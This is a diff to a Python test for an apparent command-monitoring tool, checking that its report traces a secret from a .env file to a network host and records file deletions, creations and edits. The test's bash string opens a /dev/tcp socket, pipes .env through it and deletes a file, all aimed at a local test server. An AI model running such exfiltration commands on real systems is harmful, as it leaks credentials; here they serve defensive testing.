@@ -23,6 +23,7 @@ def connect(gh):
 def test_report_traces_a_secret_to_the_host(gh):
     gh.write(".env", "KEY=1\n")
     gh.write("old")
+    gh.write("kept")
     with socket.create_server(("127.0.0.1", 0)) as server:
         def serve():
             with server.accept()[0] as peer:
@@ -30,7 +31,8 @@ def test_report_traces_a_secret_to_the_host(gh):
 
         threading.Thread(target=serve, daemon=True).start()
         port = server.getsockname()[1]
-        send = f"exec 3<>/dev/tcp/127.0.0.1/{port}; cat .env >&3; cat <&3; rm old; echo >new"
+        send = f"exec 3<>/dev/tcp/127.0.0.1/{port}; cat .env >&3; cat <&3; rm old"
+        send += "; echo >draft; mv draft new; sed -i s/a/b/ kept"
         run = gh.start("bash", "-c", send, rules=[f"allow connect localhost:{port}"])
         gh.cli("allow", gh.pending()[0]["id"], "--reason", "for the port")
         gh.finish(run)
@@ -39,8 +41,9 @@ def test_report_traces_a_secret_to_the_host(gh):
     assert (secret["path"], secret["command"]) == (str(gh.path(".env")), "cat .env")
     assert [(sent["target"], sent["bytes_out"]) for sent in secret["sent"]] == \
         [(f"localhost:{port}", 6)]
-    assert {file["path"]: file["change"] for file in report["files"]} == \
-        {str(gh.path("old")): "deleted", str(gh.path("new")): "created"}
+    assert {Path(file["path"]).name: file["change"] for file in report["files"]
+            if file["change"] != "temporary"} == \
+        {"old": "deleted", "new": "created", "kept": "changed"}
     assert report["answers"][0]["reason"] == "for the port" and report["answers"][0]["who"]
     first, *others = report["commands"]
     assert {command["parent"] for command in others} == {first["serial"]}
